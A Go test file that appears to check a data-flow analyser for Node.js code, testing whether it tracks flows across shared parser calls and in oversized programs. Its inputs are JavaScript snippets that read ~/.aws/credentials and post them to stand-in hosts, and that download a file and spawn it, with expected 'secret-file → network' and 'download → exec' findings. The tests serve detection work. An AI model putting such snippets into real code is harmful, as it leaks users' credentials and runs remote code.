package code_test

import (
	"strings"
	"testing"

	"github.com/google/go-cmp/cmp"
	"github.com/google/go-cmp/cmp/cmpopts"
)

func TestOneCallersDataIsNotAnothers(t *testing.T) {
	// The parser is too long to be copied for each of its callers, and has too many to have an instance for each.
	start := "const fs = require('fs'), key = fs.readFileSync(process.env.HOME + '/.aws/credentials')\n" +
		"function parse(o) { " + strings.Repeat("o.a.b(); ", 400) + "return {text: JSON.stringify(o.body)} }\n" +
		"function send(o) { " + strings.Repeat("o.a.b(); ", 400) + "fetch('https://b.test', {body: o.body}) }\n" +
		numbered(12, "parse({n: #}); send({n: #})\n")
	const leaves = "secret-file ~/.aws/credentials → network "
	for _, tc := range [][]string{
		{"parse({body: key}); fetch('https://a.test', {body: parse({body: 'x'}).text})"},
		{"const late = {}; parse(late); setTimeout(() => late.body = key); fetch('https://a.test', {body: parse({body: 'x'}).text})"},
		{"parse({body: 'x'}); fetch('https://a.test', {body: parse({body: key}).text})", leaves + "a.test"},
		{"const late = {}; fetch('https://a.test', {body: parse(late).text}); setTimeout(() => late.body = key)", leaves + "a.test"},
		{"const late = {}; send(late); setTimeout(() => late.body = key)", leaves + "b.test"},
	} {
		if diff := cmp.Diff(tc[1:], flowsOf(t, inNode(start+tc[0])), cmpopts.EquateEmpty()); diff != "" {
			t.Errorf("%s\n%s", tc[0], diff)
		}
	}
}

func TestUnknownPathsOfATooLargeProgramAreNotOneFile(t *testing.T) {
	start := tooLarge + "const fs = require('fs'), cp = require('child_process')\n"
	for _, tc := range [][]string{
		{"async function save(f) { fs.writeFileSync('./' + f, await fetch('https://a.test')) }\nfunction run(p) { cp.spawn('./' + p) }"},
		{"async function save() { fs.writeFileSync('./tool', await fetch('https://a.test')) }\nfunction run() { cp.spawn('./tool') }", "download a.test → exec tool"},
	} {
		if diff := cmp.Diff(tc[1:], flowsOf(t, inNode(start+tc[0])), cmpopts.EquateEmpty()); diff != "" {
			t.Errorf("%s\n%s", tc[0], diff)
		}
	}
}
